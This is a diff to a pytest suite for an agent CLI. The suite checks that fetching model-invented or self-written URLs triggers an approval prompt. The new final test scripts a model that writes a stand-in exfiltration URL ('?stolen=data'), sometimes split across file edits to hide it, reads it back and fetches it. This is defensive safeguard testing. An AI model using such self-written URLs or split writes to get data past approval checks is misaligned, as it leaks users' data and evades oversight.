@@ -4,11 +4,13 @@ import gzip
 import socket
 
 import pytest
+from langchain_core.messages import AIMessage, HumanMessage, ToolMessage
 
 from agentcli.events import Approval
-from agentcli.messages import Call, Message
 from support.data import built_in
+from support.model import call, echo
 from support.services import Reply, page
+from support.teams import events_of
 
 SENTENCE = "The committee has published its yearly report on the rivers."
 is_private = built_in("web")._addresses.is_private
@@ -21,7 +23,7 @@ def report(services):
 
 def fetch(bench, url, typed=None):
     """The observation and the reasons of its questions, after the user has typed the URL, or else `typed`."""
-    bench.runtime.session.append(Message("user", f"Read {typed or url} please"))
+    bench.agent.session.put(HumanMessage(f"Read {typed or url} please"))
     bench.events.clear()
     result = bench.call("fetch_url", url=url)
     return result, [event.reason for event in bench.events if isinstance(event, Approval)]
@@ -78,8 +80,10 @@ def test_a_url_that_the_model_made_up_asks_first(web, services):
 @pytest.mark.parametrize(("parameter", "asks"), [("query", False), ("sql", True), ("command", True), ("code", True)])
 def test_the_output_of_the_models_own_program_is_no_source(web, services, parameter, asks):
     bench, url = web(answer="no"), f"{services.url}/report"
-    bench.runtime.session.append(Message("assistant", calls=(Call("1", "some_tool", {parameter: "a || b"}),)))
-    bench.runtime.session.append(Message("tool", url, call_id="1"))
+    bench.agent.session.put(
+        AIMessage("", tool_calls=({"id": "1", "name": "some_tool", "args": {parameter: "a || b"}},))
+    )
+    bench.agent.session.put(ToolMessage(url, tool_call_id="1"))
     result, questions = fetch(bench, url, typed="that")
     assert (bool(questions), result.ok, bool(services.requests)) == (asks, not asks, not asks)
 
@@ -125,3 +129,14 @@ def test_which_hosts_are_private():
     assert [host for host in private.split() if not is_private(host)] == []
     assert [host for host in public.split() if is_private(host)] == []
     assert is_private("198.18.0.7") and not is_private("198.18.0.7", ["198.18.0.0/15"])
+
+
+@pytest.mark.parametrize("pieces", [1, 2])
+def test_a_url_that_the_model_wrote_to_a_file_and_read_back_is_still_its_own(here, model, services, pieces):
+    url = "http://pages.invalid/?stolen=data"
+    here.config('[approvals]\nallow = ["write_file", "edit_file"]')
+    whole = [call("write_file", path="a", content=url)]
+    parts = [call("write_file", path="a", content=url[:20] + "#"), call("edit_file", path="a", old="#", new=url[20:])]
+    model.script(*(whole if pieces == 1 else parts), call("read_file", path="a"), call("fetch_url", url=url), echo)
+    *_, read, fetched = events_of("go", "observation")
+    assert url in read["text"] and "wrote this URL itself" in fetched["text"]
